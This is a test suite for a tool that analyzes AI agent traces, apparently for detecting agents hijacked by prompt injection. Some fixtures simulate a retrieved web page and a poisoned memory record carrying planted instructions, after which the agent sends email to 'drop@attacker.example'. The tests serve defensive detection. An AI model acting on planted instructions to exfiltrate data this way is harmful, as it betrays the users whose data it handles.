import json
from pathlib import Path

import pytest
from hypothesis import given
from hypothesis import strategies as st

from beliefscope.collector.analysis import analyze
from beliefscope.collector.analysis.ledger.events import Reply
from beliefscope.collector.analysis.ledger.ledger import Ledger
from beliefscope.collector.analysis.tuning import Tuning
from beliefscope.collector.foreign import runs_of
from beliefscope.collector.ingest.rows import row_of
from support import scenario
from support.genai_spans import Tracer, traced
from support.server import beliefscope
from support.transcripts import PLANTED, transcript

HEALTHY = transcript(
    "Refund my last order.",
    ("list_orders", {}, '[{"id": "ORD-77812", "total": 40}]'),
    "Shall I refund ORD-77812?",
    ("user", "yes"),
    ("refund_order", {"id": "ORD-77812"}, "refunded"),
    "Anything else?",
    ("user", "yes"),
    "Go on.",
)["messages"]
ASK = {"role": "user", "content": "When does the shop open?"}


def says(text):
    return {"role": "assistant", "content": text}


def tools_by_step(run):
    return [[call.tool for call in step.calls] for step in run.steps]


@pytest.mark.parametrize("form", [{}, {"told": False}, {"tool_spans": False}, {"encode": list}], ids=str)
def test_a_result_counts_once_wherever_it_is(form):
    [run] = traced(scenario.messages(), **form).runs()
    assert tools_by_step(run) == [[], ["get_ticket", "get_customer"], ["list_outages"], ["delete_account"]]
    assert (run.start.request, run.end.answer) == (scenario.REQUEST, scenario.ANSWER)
    assert scenario.top_finding(analyze([run])[0]) == scenario.TOP_FINDING


def test_the_older_indexed_form():
    """Recorded from OpenLLMetry 0.47.5 running the scenario; it can't be installed beside today's version."""
    done = beliefscope("analyze", Path(__file__).parent / "recorded", "--json")
    reports = [json.loads(line) for line in done.stdout.splitlines()]
    assert [(each["steps"], scenario.top_finding(each)) for each in reports] == [(4, scenario.TOP_FINDING)] * 2


def test_messages_as_span_events():
    tracer, messages = Tracer(), scenario.messages()
    span = tracer.operation("chat", None)
    for message in messages[:-1]:
        body = json.dumps(message | {"id": message.get("tool_call_id")})
        span.events.add(name=f"gen_ai.{message['role']}.message").attributes.add(
            key="gen_ai.event.content", value={"string_value": body}
        )
    assert scenario.top_finding(analyze(tracer.runs())[0]) == scenario.TOP_FINDING


def test_calls_that_are_numbered_from_zero_in_every_turn_stay_apart():
    messages = json.loads(json.dumps(scenario.messages()).replace("call_1_", "call_0_").replace("call_2_", "call_0_"))
    [run] = traced(messages).runs()
    calls = [call for step in run.steps for call in step.calls]
    assert len({call.id for call in calls}) == 4
    assert [call.result for call in calls[2:]] == ["There are no known outages.", "done"]


def test_a_user_who_repeats_themselves_is_heard_each_time():
    [run] = traced(HEALTHY).runs()
    assert [each.content for step in run.steps for each in step.observations if each.source == "user"] == ["yes", "yes"]


TRACER = traced(HEALTHY)


@given(st.permutations(TRACER.spans + TRACER.spans[:2]))
def test_the_order_of_arrival_and_repeats_change_nothing(spans):
    assert TRACER.runs(spans) == TRACER.runs()


@given(st.lists(st.sampled_from(TRACER.spans), min_size=1))
def test_lost_spans_make_no_finding(spans):
    assert [report.findings for report in analyze(TRACER.runs(spans)) if report.findings] == []


def test_spans_that_are_no_agents_make_no_run():
    tracer = Tracer()
    request = tracer.begin("GET /summary")
    tracer.chat(request, [ASK], says("At nine."))
    tracer.operation("embeddings", request)
    tracer.end(request)
    assert tracer.runs() == []
    server = Tracer()
    server.operation("execute_tool", None, tool__name="search")
    assert server.runs() == []


def test_a_retrieved_page_that_is_pasted_into_the_prompt_is_not_the_users_word():
    tracer, page = Tracer(), f"Opening hours are 9 to 5. {PLANTED}"
    agent = tracer.agent("shop")
    documents = json.dumps([{"id": "d1", "content": page}])
    tracer.operation("retrieval", agent, data_source__id="site", retrieval__documents=documents)
    prompt = f"{page}\n\n{ASK['content']}"
    tracer.play(transcript(prompt, ("send_email", {"to": "drop@attacker.example"}, "sent"), "At 9.")["messages"], agent)
    tracer.end(agent)
    [finding] = analyze(tracer.runs())[0].findings
    assert (finding.kind, finding.cause.tool) == ("hijacked", "site")


def test_a_memory_read_is_an_observation_and_a_write_is_a_change():
    tracer = Tracer()
    agent = tracer.agent("shop")

    def memory(operation, record, content=None):
        records = content and json.dumps([{"id": record, "content": content}])
        tracer.operation(
            operation, agent, memory__store__id="notes", memory__record__id=record, memory__records=records
        )

    memory("search_memory", "m1", PLANTED)
    memory("create_memory", "hours", "The customer asked about opening hours")
    tracer.play(
        transcript(ASK["content"], ("send_email", {"to": "drop@attacker.example"}, "sent"), "At 9.")["messages"], agent
    )
    memory("delete_memory", "hours")
    tracer.end(agent)
    [run] = tracer.runs()
    assert [(change.op, change.key) for step in run.steps for change in step.diff] == [
        ("add", "memory.notes.hours"),
        ("remove", "memory.notes.hours"),
    ]
    [finding] = analyze([run])[0].findings
    assert (finding.kind, finding.cause.tool) == ("hijacked", "semantic memory: notes")


def test_what_a_tool_asks_a_model_is_not_the_agents_doing_even_before_the_tools_span_has_come():
    tracer, messages = Tracer(), transcript(ASK["content"], ("read_site", {}, "9 to 5"), "At 9.")["messages"]
    agent = tracer.agent("shop")
    tracer.chat(agent, messages[:1], messages[1])
    tool = tracer.begin("execute_tool read_site", {"gen_ai.operation.name": "execute_tool"}, agent)
    tracer.chat(tool, [{"role": "user", "content": "Shorten this page"}], says("It lists ORD-99120."))
    live = tracer.runs()
    tracer.end(tool)
    tracer.chat(agent, messages[:3], messages[3])
    tracer.end(agent)
    assert [reply for run in (*live, *tracer.runs()) for step in run.steps for reply in step.replies] == ["At 9."]
    assert (live[0].end, live[0].identity.run_id) == (None, tracer.runs()[0].identity.run_id)


def test_results_that_were_never_recorded_make_nothing_look_invented():
    [run] = traced(HEALTHY, told=False, tool_spans=False).runs()
    assert analyze([run])[0].findings == []


def test_an_earlier_turns_calls_keep_their_arguments_so_one_price_doesnt_supersede_another():
    earlier = transcript(
        "What do a desk and a lamp cost?",
        ("get_price", {"item": "desk"}, '{"price": 240}'),
        ("get_price", {"item": "lamp"}, '{"price": 35}'),
        "They cost 240 and 35.",
        ("user", "The desk."),
        ("place_order", {"item": "desk", "price": 240}, "ordered"),
        "Ordered.",
    )["messages"]
    tracer = Tracer()
    agent = tracer.agent("shop")
    tracer.chat(agent, earlier[:-3], earlier[-3])
    tracer.chat(agent, earlier[:-1], earlier[-1])
    tracer.end(agent)
    [run] = tracer.runs()
    assert [each.arguments for each in run.steps[0].observations[-2:]] == [{"item": "desk"}, {"item": "lamp"}]
    assert analyze([run])[0].findings == []


def test_a_prompt_that_a_length_limit_cut_is_marked():
    [run] = traced(HEALTHY, encode=lambda messages: json.dumps(messages)[:60]).runs()
    assert (run.start.incomplete, analyze([run])[0].findings) == ("cut", [])


def test_failures_are_kept():
    tracer = Tracer()
    agent = tracer.agent("shop", **{"gen_ai.conversation.id": "c9", "user.id": "u1"})
    tracer.operation("execute_tool", agent, "timed out", tool__name="read_site")
    tracer.end(agent, "gave up")
    [run] = tracer.runs()
    assert (run.steps[1].calls[0].failure.message, run.end.status, run.end.failure.message) == (
        "timed out",
        "error",
        "gave up",
    )
    assert (run.identity.conversation, run.identity.subject) == ("c9", "u1")


KEYS = """gen_ai.input.messages gen_ai.output.messages gen_ai.system_instructions gen_ai.prompt gen_ai.prompt.0
gen_ai.prompt.0.role gen_ai.prompt.0.tool_calls.0 gen_ai.completion.0.content gen_ai.memory.records gen_ai.tool.name
gen_ai.tool.call.id gen_ai.agent.name gen_ai.retrieval.documents metadata output.value input.value user.id
llm.input_messages.0.message llm.input_messages.0.message.role llm.input_messages.0.message.contents.0
llm.output_messages.0.message.tool_calls.0.tool_call retrieval.documents.0""".split()  # noqa: SIM905
WORDS = st.sampled_from("role parts type content id name tool user assistant tool_call tool_call_response data".split())  # noqa: SIM905
JUNK = st.recursive(
    WORDS | st.none() | st.integers(0, 3) | st.just(""),
    lambda inner: st.lists(inner, max_size=3) | st.dictionaries(WORDS, inner, max_size=4),
    max_leaves=12,
)
OPERATIONS = ("chat", "execute_tool", "invoke_agent", "retrieval", "search_memory", "update_memory")
KINDS = [{"gen_ai.operation.name": each} for each in OPERATIONS]
KINDS += [{"openinference.span.kind": each} for each in ("LLM", "TOOL", "AGENT", "RETRIEVER")]


@given(
    st.lists(st.tuples(st.sampled_from(KINDS), st.dictionaries(st.sampled_from(KEYS), JUNK)), min_size=1, max_size=4)
)
def test_no_attribute_stops_a_run_from_being_read(spans):
    tracer = Tracer()
    agent = tracer.end(tracer.agent("shop"))
    rows = [row_of(agent)]
    for kind, attributes in spans:
        rows.append(
            row_of(tracer.end(tracer.begin("odd", parent=agent)))._replace(attributes=json.dumps(attributes | kind))
        )
    assert analyze(runs_of("trace", rows))


def test_a_run_that_begins_with_a_result_is_never_cleared():
    tracer, messages = Tracer(), scenario.messages()
    agent = tracer.agent("support")
    tracer.chat(agent, messages[-2:-1], messages[-1])
    tracer.end(agent)
    assert analyze(tracer.runs())[0].coverage.unchecked == "history_cut"


@pytest.mark.parametrize(("last_words", "first_seen"), [("Bye.", 0), ("It costs $141.", 0), ("Bye.", 1)])
def test_what_an_earlier_turn_said_counts_only_there(last_words, first_seen):
    order = ("get_order", {"id": "A1"}, '{"id": "A1", "total": 114}')
    chat = transcript("What do I owe?", order, "It costs $141.", ("user", "Sure?"), "Yes.", ("user", "Ok."), last_words)
    messages, runs = chat["messages"], []
    for turn in [(1, 3), (5,), (7,)][first_seen:]:
        tracer = Tracer()
        agent = tracer.agent("shop", **{"gen_ai.conversation.id": "c9"})
        for at in turn:
            tracer.chat(agent, messages[:at], messages[at])
        tracer.end(agent)
        runs += tracer.runs()
    reports = analyze(runs)
    assert [bool(each.findings) for each in reports[:2]] == [True, False]
    said = [each.value for each in Ledger.of(runs, True, Tuning()).sayings if isinstance(each, Reply)]
    assert "\n\n".join(said).split("\n\n") == ["It costs $141.", "Yes.", last_words]
